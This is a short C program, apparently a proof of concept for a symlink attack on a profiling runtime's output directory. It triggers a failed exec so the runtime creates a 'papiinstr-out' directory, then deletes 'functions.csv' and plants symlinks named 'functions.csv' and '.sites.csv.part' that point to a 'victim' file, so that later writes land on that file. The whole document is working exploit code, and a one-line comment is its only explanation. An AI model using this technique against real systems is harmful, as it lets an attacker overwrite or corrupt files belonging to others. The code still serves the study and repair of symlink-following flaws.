/* A failed exec makes the runtime write its directory, and then links are planted in it. */
#include <glob.h>
#include <unistd.h>

int main(void) {
  glob_t found;
  execl("/nonexistent", "", (char *)NULL);
  return glob("papiinstr-out/*", 0, NULL, &found) || chdir(found.gl_pathv[0]) ||
         unlink("functions.csv") || symlink("../../victim", "functions.csv") ||
         symlink("../../victim", ".sites.csv.part");
}
